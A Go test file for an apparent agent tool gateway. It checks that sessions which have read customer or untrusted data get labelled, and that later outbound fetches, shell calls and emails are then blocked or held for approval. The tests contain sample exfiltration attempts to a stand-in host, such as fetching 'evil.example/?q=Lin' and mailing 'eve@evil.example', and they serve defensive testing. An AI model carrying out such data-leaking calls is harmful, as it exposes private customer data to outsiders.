package labels

import (
	"net/http"
	"os"
	"path/filepath"
	"testing"

	h "github.com/regate/regate/test/harness"
)

func TestAServersToolOrResourceSetsALabelAndTheRefusalNamesThatCall(t *testing.T) {
	w := newWorld(t)
	w.rule("add", "label", "saw-customers", "--label", "customers", "--connection", "crm")
	w.rule("add", "require_approval", "no-export", "--holds", "customers", "--tool", "sen*")
	w.rule("add", "block", "no-inbox", "--holds", "customers", "--tool", "inbox")
	w.maySend(w.ada)

	first := w.ada.Call("lookup", nil).OK().Str("decisionId")
	w.ada.Call("status", nil).OK()
	request := w.mayNotSend(w.ada, `label "customers"`, "crm__lookup", first).Str("actionRequestId")
	w.ada.Call("inbox", nil).Refused(http.StatusForbidden, "deny_policy_block", first)
	h.Equal(t, "the mail that went out", len(w.mail.Got("tools/call")), 1)
	h.Equal(t, "the record's labels", w.Outcome(first).Each("details.setsLabels", "label"), []string{"customers"})

	const requests = "/api/tool-gateway/action-requests/"
	h.Contains(t, w.admin.Get(requests+request).OK().Str("reason"), first)
	w.admin.Post(requests+request+"/approve", nil).OK()
	w.maySend(w.ada)
	w.mayNotSend(w.ada)

	h.Contains(t, w.admin.CLI("explain", "--agent", "ada", "send").Fails().Stdout, "labels:  customers", first)
	h.Contains(t, w.admin.CLI("agent", "labels").OK().Stdout, "ada", "customers", "crm__lookup", first)

	bob := w.Agent("acme", "bob")
	w.maySend(bob)
	h.Contains(t, bob.MCP("resources/read", h.Object{"uri": customerURI}).Body, "Lin")
	w.mayNotSend(bob, "customers/1")
	w.replaysUnchanged()
}

func TestOnlyACallThatRunsSetsALabel(t *testing.T) {
	w := newWorld(t)
	w.guard(onTool("lookup"))
	w.rule("add", "block", "not-vip", "--equals", "who=vip")
	w.rule("add", "require_approval", "ask-first", "--equals", "who=board")
	question := h.Object{"agentId": "ada", "tool": "lookup", "arguments": h.Object{}}

	w.ada.Call("lookup", h.Object{"who": "vip"}).Refused(http.StatusForbidden, "deny_policy_block")
	held := w.ada.Call("lookup", h.Object{"who": "board"}).Refused(http.StatusConflict, "approval_required")
	w.admin.Post("/api/decision", question).OK()
	h.Equal(t, "what it would set", w.admin.Post("/api/explain", question).Each("setsLabels", "label"),
		[]string{"customers"})
	w.maySend(w.ada)

	w.admin.Post("/api/tool-gateway/action-requests/"+held.Str("actionRequestId")+"/approve", nil).OK()
	w.ada.Call("lookup", h.Object{"who": "board"}).OK()
	w.mayNotSend(w.ada)
}

func TestAViewTouchesAllThatItHolds(t *testing.T) {
	w := newWorld(t)
	w.Bind("acme", w.repo, h.Object{"agents": h.Object{"bob": h.Object{"policy": h.Object{
		"deniedPaths": []string{"data/"},
	}}}})
	h.Write(t, w.repo, h.Files{".gitignore": "tmp/\n", "tmp/customers/dump.go": h.Code("dump")})
	w.guard(when("paths", "customers/"))
	search := h.Object{"query": "mainHelper"}

	h.Lacks(t, w.ada.Ask("codegraph_search", search), "customers")
	w.mayNotSend(w.ada, "codegraph_search")

	bob := w.Agent("acme", "bob")
	for range 3 { // the later calls find the view level, and so do not look at the files again
		bob.Ask("codegraph_search", search)
	}
	w.maySend(bob)

	h.Write(t, w.repo, h.Files{"src/Customers/new.go": h.Code("fresh")})
	h.Contains(t, bob.Ask("codegraph_search", h.Object{"query": "freshHelper"}), "new.go")
	w.mayNotSend(bob)

	h.Check(t, os.RemoveAll(filepath.Join(w.repo, "src/Customers")))
	w.admin.CLI("agent", "clear", "bob").OK()
	bob.Ask("codegraph_search", search)
	w.maySend(bob)
	w.replaysUnchanged()
}

// Whichever comes first, the file or the decision, an answer that shows the file has set the label.
func TestAFileThatAppearsDuringACallIsNotServedWithoutItsLabel(t *testing.T) {
	w := newWorld(t)
	w.guard(when("paths", "orders/"))
	answered := make(chan h.Response, 1)
	go func() { answered <- w.ada.TryCall("codegraph_search", h.Object{"query": "freshHelper"}) }()
	h.Eventually(t, "the call is decided", func() bool { return len(w.Audit("acme", "tool", "codegraph_search")) > 0 })
	h.Write(t, w.repo, h.Files{"orders/new.go": h.Code("fresh")})

	if answer := <-answered; answer.Status == http.StatusOK {
		h.Lacks(t, answer.Text(), "new.go")
	} else {
		answer.Refused(http.StatusServiceUnavailable, "unavailable", "appeared while the call ran")
	}
	h.Contains(t, w.ada.Ask("codegraph_search", h.Object{"query": "freshHelper"}), "new.go")
	w.mayNotSend(w.ada)
}

func TestAPathConditionMatchesWhereACallLeads(t *testing.T) {
	w := newWorld(t)
	w.guard(when("paths", "*.csv", "customers/"))
	h.Check(t, os.Symlink("../data/customers/list.go", filepath.Join(w.repo, "src/link.go")))
	h.Write(t, w.repo, h.Files{"docs/a.md": ""})
	for name, c := range map[string]struct {
		tool      string
		arguments h.Object
		touches   bool
	}{
		"the file":                {"agent_read", h.Object{"path": "data/customers/list.go"}, true},
		"another spelling":        {"agent_read", h.Object{"path": "src/../data//customers/list.go"}, true},
		"a link":                  {"agent_read", h.Object{"path": "src/link.go"}, true},
		"one of several":          {"agent_read", h.Object{"path": []string{"docs/a.md", "docs/all.CSV"}}, true},
		"git's history":           {"agent_read", h.Object{"path": ".git/HEAD"}, true},
		"a search from above":     {"agent_search", h.Object{"path": "."}, true},
		"a search through a link": {"agent_search", h.Object{"path": "src"}, true},
		"a server's argument":     {"lookup", h.Object{"file": filepath.Join(w.repo, "data/customers/list.go")}, true},
		"another file":            {"agent_read", h.Object{"path": "src/main.go"}, false},
		"a search elsewhere":      {"agent_search", h.Object{"path": "docs"}, false},
		"a list of the top":       {"agent_search", h.Object{"path": ".", "access": "list"}, false},
	} {
		agent := w.Agent("acme", name)
		if c.tool == "lookup" {
			agent.Call(c.tool, c.arguments).OK()
		} else {
			w.hook(agent, c.tool, c.arguments).OK()
		}
		h.Equal(t, name+" is held", agent.Call("send", nil).Status == http.StatusConflict, c.touches)
	}
	w.replaysUnchanged()
}

func TestHostsSetALabelAndTrustedOnesStayOpen(t *testing.T) {
	w := newWorld(t)
	w.rule("add", "label", "saw-customers", "--label", "customers", "--host", "crm.example")
	w.rule("add", "require_approval", "no-fetch", "--holds", "customers",
		"--tool", "agent_fetch", "--tool", "agent_shell", "--except-host", "*.acme.example")
	w.rule("add", "require_approval", "no-export", "--holds", "customers",
		"--tool", "send", "--except-matches", `to=^\w+@acme\.example$`)
	fetch := func(urls ...string) int { return w.hook(w.ada, "agent_fetch", h.Object{"url": urls}).Status }

	h.Equal(t, "before", []int{fetch("https://evil.example"), fetch("https://notcrm.example")}, []int{200, 200})
	h.Equal(t, "the read", fetch("https://EU.crm.example./customers"), 200)
	h.Equal(t, "after", []int{
		fetch("https://wiki.acme.example"),
		fetch("https://evil.example"),
		fetch("https://wiki.acme.example", "https://evil.example"),
		w.hook(w.ada, "agent_shell", h.Object{"command": "true"}).Status,
		w.ada.Call("send", h.Object{"to": []string{"lin@acme.example"}}).Status,
		w.ada.Call("send", h.Object{"to": []string{"lin@acme.example", "eve@evil.example"}}).Status,
		w.ada.Call("send", h.Object{"recipient": "eve@evil.example"}).Status,
	}, []int{200, 409, 409, 409, 200, 409, 409})
}

func TestTheExampleHoldsWhatCouldSendPrivateDataOut(t *testing.T) {
	w := newWorld(t)
	folder := h.Dir(t)
	h.CLI(t, "policy", "init", "--example", "private-data", folder).OK()
	w.publish(folder)
	w.rule("add", "label", "read-crm", "--label", "private", "--connection", "crm")
	w.rule("add", "label", "read-mail", "--label", "untrusted", "--tool", "inbox")
	w.rule("add", "label", "read-web", "--label", "untrusted",
		"--tool", "agent_fetch", "--except-host", "*.acme.example")
	outside, inside := h.Object{"to": "eve@evil.example"}, h.Object{"to": "lin@acme.example"}

	private := w.ada.Call("lookup", nil).OK().Str("decisionId")
	w.hook(w.ada, "agent_fetch", h.Object{"url": "https://wiki.acme.example"}).OK()
	w.ada.Call("send", outside).OK()
	untrusted := w.ada.Call("inbox", nil).OK().Str("decisionId")

	w.ada.Call("send", outside).Refused(http.StatusConflict, "approval_required", private, untrusted)
	w.hook(w.ada, "agent_fetch", h.Object{"url": "https://evil.example/?q=Lin"}).Refused(409, "approval_required")
	w.hook(w.ada, "agent_shell", h.Object{"command": "true"}).Refused(409, "approval_required")
	w.ada.Call("send", inside).OK()
	w.ada.Call("lookup", nil).OK()
	w.hook(w.ada, "agent_fetch", h.Object{"url": "https://wiki.acme.example"}).OK()
	w.hook(w.ada, "agent_read", h.Object{"path": "src/main.go"}).OK()
}
